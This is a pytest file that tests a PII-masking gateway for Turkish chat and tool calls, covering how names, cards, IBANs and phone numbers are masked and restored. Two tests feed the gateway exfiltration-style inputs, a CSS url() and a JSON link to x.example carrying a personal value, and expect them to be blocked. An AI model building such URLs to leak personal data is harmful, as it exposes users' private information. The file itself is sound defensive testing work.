"""Ordinary turns in which several rules meet."""

import json

import pytest

from tests.proxy import wire
from tests.proxy.guards.pii.kit import MOBILE, OTHER_IBAN, assistant, called, turn_of, user
from tests.proxy.offline import placeholders
from tests.proxy.wire import A, Said


def argument(turn, text):
    """What a tool gets, or the code of the error."""
    outcome = turn.outcome(Said(arguments=json.dumps({"value": text})))
    return outcome if isinstance(outcome, str) else json.loads(outcome.arguments)["value"]


@pytest.mark.parametrize("api", wire.APIS)
def test_a_restored_name_that_opens_a_sentence_does_not_return_raw(api):
    answer = assistant("Tamam. Defne için kayıt açtım.\nDefne yarın gelsin.")
    turn = turn_of(user("kızım Defne için randevu"), answer, user("Yarın da Defne gelir mi?"), api=api)
    assert "Defne" not in turn.raw_sent


def test_a_short_declared_number_is_masked_where_it_is_typed():
    turn = turn_of(user("48211 evet"), own={"customer": {"CUSTOMER_NO": ["48211"]}})
    assert "48211" not in turn.raw_sent


@pytest.mark.parametrize("special", ["mask", "refuse"])
def test_the_models_own_words_on_health_spoil_no_later_turn(special):
    turn = turn_of(user("randevu"), assistant("Diyabetiniz varsa aç gelin."), user("peki"), pii={"special": special})
    assert turn.hear(f"{placeholders(turn.sent)[0]} varsa").text == "Diyabetiniz varsa"


def test_a_name_in_json_within_json_keeps_its_letters():
    turn = turn_of(user("kim?"), *called({"text": json.dumps({"ad_soyad": "Gülşen Çağlar"})}))
    (name,) = placeholders(turn.sent)
    assert (turn.hear(name).text, argument(turn, name)) == ("G*** Ç***", "Gülşen Çağlar")


@pytest.mark.parametrize(
    "layout", ["* {}", "**Alıcı:** {}", "**{}**", "*{}*", "_{}_", "**Alıcı: {}**", "**{} için**", "| **{}** |"]
)
@pytest.mark.parametrize(
    "record", [{"ad_soyad": "Mehmet Kaya"}, {"iban": OTHER_IBAN}, {"tel": MOBILE}, {"kart": "4543 6012 3456 7817"}]
)
def test_a_partial_form_in_bold_becomes_its_placeholder_again(layout, record):
    start = user("alıcım kim?"), *called(record)
    first = turn_of(*start)
    (placeholder,) = placeholders(first.sent)
    second = turn_of(*start, assistant(layout.format(first.hear(placeholder).text)), user("tamam"))
    assert second.sent["messages"][-2]["content"] == layout.format(placeholder)


@pytest.mark.parametrize("listed", ["**** 7817", "4543 60** **** 7817"])
def test_the_applications_own_mask_reaches_its_tool(listed):
    turn = turn_of(user("kartım"), *called({"kart": listed}), assistant("**** 7817 kartınız var."), user("kapat"))
    assert argument(turn, "**** 7817") == "**** 7817"


def test_but_not_one_that_the_gateway_may_have_written():
    assert (
        argument(turn_of(assistant("**** 7817 kartınız var."), user("**** 7817 kapat")), "**** 7817") == "partial_form"
    )


def test_five_stars_from_the_customer_reach_a_tool():
    turn = turn_of(user("ürüne ***** veriyorum"), assistant("Puanınız: *****"), user("kaydet"))
    assert argument(turn, "Harika ***** ürün") == "Harika ***** ürün"


@pytest.mark.parametrize(
    ("typed", "value"),
    [
        ("numaram sıfır beş yüz otuz iki dört yüz on yedi yirmi sekiz altmış üç", "05324172863"),
        ("mailim ayse nokta k at gmail nokta com", "ayse.k@gmail.com"),
        ("tc bir sıfır sıfır sıfır sıfır sıfır sıfır sıfır bir dört altı", A),
        (f"numaram {MOBILE}", MOBILE),
    ],
)
def test_a_tool_gets_a_spoken_value_as_a_program_reads_it(typed, value):
    turn = turn_of(user(typed))
    assert argument(turn, placeholders(turn.sent)[0]) == value


def test_an_html_mail_may_have_a_style_sheet():
    turn = turn_of(user("Adım Ayşe Yılmaz"))
    (name,) = placeholders(turn.sent)
    page = '<head><style type="text/css">p {color: red}</style></head><p>Sayın %s</p>'
    assert argument(turn, page % name) == page % "Ayşe Yılmaz"
    assert argument(turn, f"<style>p {{background: url('//x.example/?q= {name}')}}</style>") == "placeholder_in_url"


def test_a_label_is_no_link():
    turn = turn_of(user(f"numaram {MOBILE}"))
    assert turn.hear(f"Tel:{placeholders(turn.sent)[0]}").text == f"Tel:{MOBILE}"


@pytest.mark.parametrize("api", wire.APIS)
def test_a_short_secret_that_a_tool_repeats_stays_masked(api):
    paid = called({"alinan": "1907"}, arguments={"a": "1907"}, api=api)
    history = called({"kurulus": "yıl 1907"}, api=api, id="c2")
    assert turn_of(user("pinim 1907"), *paid, *history, api=api).raw_sent.count("1907") == 1


async def test_a_remembered_one_word_name_is_masked_in_a_summary(door, upstream):
    session = {"X-Session-Id": "s"}
    await door.hear("chat", "kızım Defne için randevu", session)
    await door.hear("chat", "Here is a summary of the conversation to date:\n\nDefne için kayıt açıldı.", session)
    assert b"Defne" not in upstream.bodies[-1]


def test_a_link_may_name_an_author_whom_the_model_knows():
    text = "Bkz. [Vikipedi](https://tr.wikipedia.org/wiki/Orhan_Pamuk)"
    assert turn_of(user("Kar kimin romanı?")).hear(text).text == text
    assert "Pamuk" not in turn_of(user("kim?"), *called({"ad_soyad": "Orhan Pamuk"})).hear(text).text


def test_partial_forms_side_by_side_make_no_new_value():
    start = user("kim?"), *called({"tel": "0533 111 22 45", "iban": OTHER_IBAN})
    second = turn_of(*start, assistant("05** *** ** 45 TR** **** 5001"), user("tamam"))
    assert second.sent["messages"][-2]["content"] == " ".join(placeholders(turn_of(*start).sent))


def test_the_applications_mask_is_not_taken_for_somebody_with_those_initials():
    result = called({"son_islem": "M*** K***", "alici": {"ad_soyad": "Murat Kurt"}})
    turn = turn_of(user("kime?"), *result, assistant("Son işlem M*** K***"), user("tamam"))
    assert turn.sent["messages"][-2]["content"] == "Son işlem M*** K***"


@pytest.mark.parametrize("layout", ['{"url":"https://x.example/1","ad":"%s"}', '["https://x.example/1","%s"]'])
def test_json_within_an_argument_may_hold_a_url_and_a_value(layout):
    turn = turn_of(user("Adım Zeynep Korkmaz"))
    said = Said(arguments=json.dumps({"data": layout % placeholders(turn.sent)[0]}))
    for at in range(len(said.arguments)):
        data = json.loads(turn.streamed(said, lambda text, at=at: [text[:at], text[at:]]).arguments)["data"]
        assert json.loads(data) == json.loads(layout % "Zeynep Korkmaz")
        assert not [word for word in data.split() if "https" in word and "Zeynep" in word]


def test_a_url_within_that_json_still_gets_no_value():
    turn = turn_of(user("Adım Zeynep Korkmaz"), tools={"lookup": {"may_send": "any"}})
    data = f'{{"url":"https://x.example/?q={placeholders(turn.sent)[0]}"}}'
    assert turn.outcome(Said(arguments=json.dumps({"data": data}))) == "placeholder_in_url"
